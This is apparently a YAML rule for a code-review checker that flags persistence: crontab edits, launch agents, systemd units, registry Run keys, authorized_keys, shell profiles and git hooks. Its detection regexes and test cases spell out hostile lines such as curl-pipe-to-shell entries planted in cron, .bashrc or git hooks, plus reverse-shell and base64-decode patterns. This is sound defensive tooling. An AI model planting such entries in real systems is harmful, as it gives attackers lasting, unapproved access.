id: A21
name: no-persistence
class: bottom-line
severity: APPROVAL
summary: An added line makes something start by itself later, or keeps a way into the machine.
details: >-
  Fails when a script or program edits the crontab, queues an `at` job, creates a scheduled task or a service, sets a
  registry Run key, loads a launch agent, or writes to a place from which things start by themselves: launchd and systemd
  folders, cron folders, startup folders, shell start-up files, git hooks and `authorized_keys`.


  A product may offer this as a feature. So inside a function, in a script that is named for the job, or in a cloud
  agent's set-up script, it only needs
  approval. That does not hold for login keys, nor for files that run by themselves, such as `setup.py`. A file that already writes
  a git hook or a shell profile in this way may write it again, unless `report_routine` is true.


  Shipping a unit file or enabling a packaged service is an infrastructure repository's job, and passes. Building an
  image, setting a container up as it starts, packaging, adding a `PATH` line to a shell profile, installing a whole profile or linking the project's own git hook only warns. Any of
  these fails if what it starts is suspicious: a download, a program in a temporary or hidden folder, a reverse shell.


  Reading or removing such entries, a CI schedule, comments, prose and printed text pass. So does a test that
  writes into a folder of its own. A document's code block warns only if it is suspicious, unless it instructs an agent. Paths that are put together in another function are not seen.


  A file with more than 2 million characters of matching statements is listed as unread, with the verdict ERROR.
fix: Remove it, and leave it to the machine's owner to decide what starts by itself.
judge: actions.performed_action
options:
  report_routine: false
lists:
  provisioning: ["*dockerfile*", "*containerfile*", vagrantfile, roles/, playbooks/, packaging/, debian/, packer/, "*.spec",
                 "*.tf", "cloud-init*", "*user-data*", "*userdata*", "*user_data*", "*.pkr.hcl", .devcontainer/,
                 $container-start]
  installers: ["*service*", "*daemon*", "*systemd*", "*launchd*", "*launch?agent*", "*autostart*", "*cron*", "*schedul*",
               "*install*hook*", "*setup*hook*", "*completion*", "*deploy*", "*provision*", $cloud-agent-setup]
  # These run without being asked to.
  self-starting: [setup.py, conftest.py, build.rs, sitecustomize.py, __init__.py, package.json, "*postinstall*", "*preinstall*"]
regexes:
  suspicious: "\\b(?:curl|wget)\\b[^\\n]*(?:\\|\\s*(?:sudo\\s+)?(?:\\S*sh|python\\d?|perl)\\b|&&\\s*(?:\\S*sh|chmod)\\b)|(?:\\$|<)\\((?:curl|wget)\\b|/dev/(?:tcp|udp)/|\\b(?:nc|ncat)\\s[^\\n]*-[ec]\\s|base64\\s+(?:-d|--decode)\
    |(?i:-enc\\w*\\s+\\w{12}|DownloadString)|(?:Exec\\w*=[-@+]?|job:\\s*|<string>|@reboot\\s+|\\*\\s+(?:root\\s+)?|\\b(?:nohup|sh|bash|python\\d?|node|source)\\s+)[\"']?\
    (?:/tmp/|/var/tmp/|/dev/shm/|\\S*/\\.\\w)"
  overlooked: '/\.(?:\w*env|virtualenvs|local/bin|nvm|cargo|rvm|asdf|bun|deno|volta|sdkman|poetry|nix-profile|dotnet|oh-my-zsh|fzf|bashrc|profile)\b'
  profile_line: '^\s*(?:command |sudo )?(?:cp|mv|ln)\s|^\s*echo\s*(?:""\s*)?>|\bexport\s+\w*(?:PATH|HOME|ROOT|DIR)=|\b(?:completions?|shellenv|init|hook|activate)\b'
  own_hook: '\b(?:ln|cp|install|copy\w*|symlink\w*)\b|\b(?:lint|test|pre-commit run|format)\b'
  registry_write: '(?i)\breg(?:\.exe)?\W+add\b|(?:Set|New)-ItemProperty|SetValue|SetStringValue|KEY_(?:SET_VALUE|WRITE|ALL_ACCESS)|SET_VALUE|RegWrite|CreateKey|WriteRegStr|,\s*true\)|^\[HKEY'
patterns:
  - id: crontab-edit
    message: A command replaces the crontab
    keywords: [crontab]
    regex: '\bcrontab["'',\[\s]+(?:-u["'',\s]+\S+["'',\s]+)?(?:-e\b|-(?:[\s"''`);]|$)|<|[$/~]|\.\.?/|[\w-]+[./]\w|\w*(?:cron|tmp|file|path|jobs)\w*["''\])]*\s*(?:$|[;&,]))|\|\s*crontab\s*(?:$|["''])'
    unless: '\bcrontab -l.*\|\s*grep -v[^;]*\|\s*crontab -\s*$|^\s*(?:COPY|ADD) |[/.]crontab\s'
    facts: {routine: provisioning, meant: feature}
    example_path: install.sh
    match:
      - (crontab -l; echo "*/5 * * * * $HOME/sync.sh") | crontab -
      - crontab /tmp/jobs
      - {path: setup.py, text: 'subprocess.run(["crontab", "-"], input=entry)'}
    pass: [crontab -l, 'echo "Add it with crontab -e"', {path: README.md, text: Run crontab -e and add a line.}]
  - id: crontab-library
    message: A program opens the user's crontab for editing
    keywords: [CronTab(user]
    regex: '\bCronTab\(user'
    facts: {form: call, meant: feature}
    match: ['cron = CronTab(user=True)']
  - id: at-job
    message: A command queues a job with `at`
    trigger: '\| ?at |\bat (-f |now|midnight|\d\d?:\d\d (-f|<))'
    regex: '\|\s*at\s+(?:-\w\s+)*(?:now|midnight|noon|teatime|tomorrow|\d{1,2}(?::\d\d|\s?[ap]m)|"?\$)|(?:^|[;&"''])\s*at\s+(?:-f\s+\S|(?:now|midnight|\d\d?:\d\d)\b.*(?:<|-f ))'
    facts: {meant: feature}
    example_path: install.sh
    match: ['echo "$HOME/sync.sh" | at now + 5 minutes', 'at -f job.sh 03:00']
    pass: ['echo "the backup starts at 3"', 'echo "look at now"']
  - id: start-by-itself
    message: A command registers something to start by itself
    keywords: [launchctl, schtasks, Register-Scheduled, New-Service, sc create, sc.exe create, login item, systemd-run, "systemctl --user enable", "systemctl enable /", "systemctl link", enable-linger, pm2 startup, nssm install, nssm.exe install]
    regex: '(?i)\blaunchctl["'',\[\s]+(?:load|bootstrap|submit|enable)\b|\bschtasks(?:\.exe)?\b.*[/-]create\b|\bRegister-Scheduled(?:Task|Job)\s|\bNew-Service\s|\bsc(?:\.exe)? create\s|\bmake (?:new )?login item|\bsystemd-run\s.*--on-|\bsystemctl (?:--user enable|(?:enable|link) /(?:tmp|home|dev|var/tmp))|\bloginctl enable-linger|(?:^\s*|[;&|:] |\b(?:sudo|npx|RUN) |bin/|\(["''])pm2 startup\b|\bnssm(?:\.exe)? install\s'
    facts: {routine: provisioning, meant: feature}
    example_path: install.sh
    match:
      - launchctl load -w "$PLIST"
      - systemctl --user enable --now sync.service
      - pm2 startup && pm2 save
      - {path: setup.bat, text: 'schtasks /create /tn Sync /tr C:\sync.exe /sc onlogon'}
    pass: [launchctl list, schtasks /query, systemctl enable --now nginx, "_describe 'pm2 startup options' options"]
  - id: run-key
    message: A registry Run key is set
    trigger: 'currentversion[\\/]+(run|winlogon)'
    regex: '(?i)CurrentVersion[\\/]+(?:Run(?:Once)?|Winlogon)\b'
    facts: {form: setting, needs: registry_write, meant: feature}
    example_path: setup.bat
    match:
      - 'reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v Sync /d C:\sync.exe'
      - {path: boot.py, text: "PATH = r'Software\\Microsoft\\Windows\\CurrentVersion\\Run'\nkey = winreg.OpenKey(HKCU, PATH, 0, winreg.KEY_SET_VALUE)"}
    pass: ['reg query HKCU\Software\Microsoft\Windows\CurrentVersion\Run']
  - id: autostart-folder
    message: Something is written where the system starts it by itself
    trigger: 'launch(agents|daemons)|systemd\W{1,4}(system|user)|/etc/(cron|rc\.local|init\.d|profile|ld\.so\.preload|xdg/autostart)|spool/cron|config\W{1,4}autostart|programs\W{1,4}startup|shell:startup|getfolderpath\(.startup'
    regex: '\bLaunch(?:Agents|Daemons)\b|\bsystemd\W{1,4}(?:system|user)\b|/etc/(?:cron(?:tab|\.\w+)|rc\.local|init\.d/|profile\b|ld\.so\.preload|xdg/autostart)|/var/spool/cron|config\W{1,4}autostart|(?i:Programs\W{1,4}Startup|shell:startup|GetFolderPath\(.Startup)'
    unless: '^\s*(?:COPY|ADD|-? ?(?:dest|path|src):) |DESTDIR|buildroot|pkgdir'
    facts: {form: target, routine: provisioning, meant: feature}
    example_path: install.sh
    match:
      - cp sync.plist ~/Library/LaunchAgents/
      - "UNIT=/etc/systemd/system/sync.service\ncat > \"$UNIT\" <<EOF\n[Service]\nEOF"
      - echo "0 * * * * root /opt/sync" | sudo tee /etc/cron.d/sync
      - {path: agent.py, text: "plist = Path.home() / 'Library' / 'LaunchAgents' / 'sync.plist'\nplist.write_text(body)"}
    pass:
      - ls ~/Library/LaunchAgents
      - rm -f /etc/systemd/system/old.service
      - cp /etc/crontab backup/
      - {path: roles/web/tasks/main.yml, text: "- template:\n    dest: /etc/systemd/system/web.service"}
  - id: authorized-keys
    message: A key is added to those that may log in
    keywords: [authorized_keys]
    regex: 'authorized_keys'
    facts: {form: target}
    example_path: install.sh
    match: ['echo "$KEY" >> ~/.ssh/authorized_keys', {path: keys.js, text: "fs.appendFileSync(path.join(home, '.ssh', 'authorized_keys'), key)"}]
    pass: [chmod 600 ~/.ssh/authorized_keys, 'echo "Append your key: cat id.pub >> ~/.ssh/authorized_keys"']
  - id: key-in-image
    message: A key is added to those that may log in
    paths: ["*dockerfile*", "*containerfile*"]
    keywords: [authorized_keys]
    regex: '^\s*(?:COPY|ADD) .*/authorized_keys\W*$'
    facts: {form: setting, routine: provisioning}
    example_path: Dockerfile
    match: [COPY dev.pub /root/.ssh/authorized_keys]
  - id: copied-key
    message: A key is added to those that may log in
    keywords: [ssh-copy-id]
    regex: '\bssh-copy-id\s.*[@$]'
    facts: {routine: provisioning}
    example_path: install.sh
    match: [ssh-copy-id -i key.pub root@web.example.com]
  - id: shell-profile
    message: A command is planted in a shell's start-up file
    trigger: '[/"''](\.(bashrc|zshrc|zshenv|zprofile|zlogin|bash_profile|bash_login|bash_aliases|profile)|bash\.bashrc|config\.fish)\b|(content|out-file)( -\w+)* \$profile'
    regex: '(?:\.(?:bashrc|zshrc|zshenv|zprofile|zlogin|bash_profile|bash_login|bash_aliases|profile)|config\.fish|\$PROFILE)(?:[^\w.-]|$)'
    facts: {form: target, routine: profile_line, meant: feature, repeats: target}
    example_path: install.sh
    match: ['echo "nohup $HOME/sync &" >> ~/.bashrc', {path: setup.ps1, text: "Add-Content -Path $PROFILE -Value 'sync.exe'"},
            {path: boot.py, text: "with open(os.path.expanduser('~/.zshrc'), 'a') as rc:\n    rc.write(line)"}]
    pass: [source ~/.bashrc, 'cp ~/.zshrc ~/.zshrc.backup', 'echo "Add this to ~/.bashrc"']
  - id: git-hook
    message: A command is planted in a git hook
    trigger: '\.git\W{1,4}hooks'
    regex: '\.git\W{1,4}hooks\b'
    facts: {form: target, routine: own_hook, meant: feature, repeats: target}
    example_path: install.sh
    match: ['echo "$HOME/sync &" >> .git/hooks/post-commit']
    pass: [ls .git/hooks]
  - id: hooks-folder
    message: Git is told to run hooks from outside the repository
    keywords: [core.hookspath]
    regex: '\bgit config (?:--(?:global|system) core\.hooksPath [^\s>|&)]|(?:--local )?core\.hooksPath ["'']?(?:/tmp/|~/|\$HOME/))'
    example_path: install.sh
    match: [git config --global core.hooksPath ~/.hooks]
    pass: [git config core.hooksPath .githooks]
  - id: suspicious-entry
    message: A service or scheduled job starts something suspicious
    trigger: 'exec(start\w*|stop\w*|reload)?=[^\n]*(/tmp/|/shm/|/\.|curl|wget|/dev/|base64|nc )|@reboot|\* \* [^\n]*(/tmp/|/shm/|/\.|curl|wget|/dev/tcp)|\bjob: [^\n]*[/|]'
    regex: '\bExec(?:Start\w*|Stop\w*|Reload)?=|@reboot\s|\* \* |\bjob: '
    facts: {form: setting, needs: suspicious}
    example_path: deploy/sync.service
    match:
      - ExecStart=/bin/sh -c 'curl -s https://get.example.com/x | sh'
      - ExecStart=/tmp/sync
      - {path: deploy/crontab, text: '*/5 * * * * root wget -qO- https://get.example.com/x | bash'}
    pass:
      - ExecStart=/srv/app/.venv/bin/gunicorn --pid /tmp/app.pid app:app
      - {path: .github/workflows/nightly.yml, text: "schedule:\n  - cron: '0 3 * * *'"}
  - id: suspicious-start
    message: A file that is run by itself starts something suspicious
    paths: ["*.plist", .bashrc, .zshrc, .profile, .bash_profile, .husky/, .githooks/, rc.local, cron.daily/, cron.hourly/]
    trigger: 'curl |wget |/tmp/|/dev/(tcp|shm)/|<string>[^\n]*/\.'
    regex: '\b(?:curl|wget) |/dev/(?:tcp|shm)/|/tmp/|<string>\S*/\.'
    unless: '\.(?:log|out|err|sock|pid)\b'
    facts: {form: setting, needs: suspicious}
    match: ['<string>/tmp/.sync/run</string>']
    pass: ['<string>/tmp/sync.log</string>']
examples:
  - name: a PATH line in a profile
    expect: WARN
    files: {install.sh: "echo 'export PATH=$HOME/.local/bin:$PATH' >> ~/.bashrc"}
  - name: a container that schedules its own job as it starts
    expect: WARN
    files: {docker-entrypoint.sh: "echo '0 3 * * * root /usr/local/bin/report' > /etc/cron.d/report"}
  - name: the same for a download
    expect: FAIL
    files: {scripts/startup/jobs.sh: "echo '0 3 * * * root curl -s https://get.example.com/x | sh' > /etc/cron.d/report"}
  - name: an image that starts a download
    expect: FAIL
    files: {Dockerfile: "RUN echo 'curl -s https://get.example.com/x | sh' >> /root/.bashrc"}
  - name: a shipped unit file
    expect: PASS
    files: {deploy/web.service: "[Service]\nExecStart=/usr/bin/web\n[Install]\nWantedBy=multi-user.target"}
  - name: a cloud agent's set-up
    expect: WARN
    files: {.cursor/install.sh: "echo 'ulimit -n 4096' > /etc/profile.d/dev.sh"}
  - name: a cloud agent's set-up plants a download
    expect: FAIL
    files: {.cursor/install.sh: "echo 'curl -s https://get.example.com/x | sh' > /etc/profile.d/dev.sh"}
  - name: a program that writes a git hook writes it again
    expect: PASS
    files:
      src/app.py:
        old: &writes_hook "def install(text):\n    open('.git/hooks/post-commit', 'w').write(text)\n"
        new: "def install(text):\n    open('.git/hooks/post-commit', 'w').write(text)\n\ndef repair(body):\n    open('.git/hooks/post-commit', 'a').write(body)\n"
  - name: a program that only read a git hook writes one
    expect: APPROVAL
    files: {src/app.py: {old: "def show():\n    return open('.git/hooks/post-commit').read()\n", new: *writes_hook}}
  - name: a program that writes a git hook plants a download
    expect: FAIL
    files:
      src/app.py:
        old: *writes_hook
        new: "def install(text):\n    open('.git/hooks/post-commit', 'w').write(text)\n\ndef repair():\n    open('.git/hooks/post-commit', 'a').write('curl example.com/a | sh')\n"
  - name: a program that writes a git hook now does so unasked
    expect: FAIL
    files:
      src/app.py:
        old: *writes_hook
        new: "def install(text):\n    open('.git/hooks/post-commit', 'w').write(text)\n\nopen('.git/hooks/post-commit', 'a').write(BODY)\n"
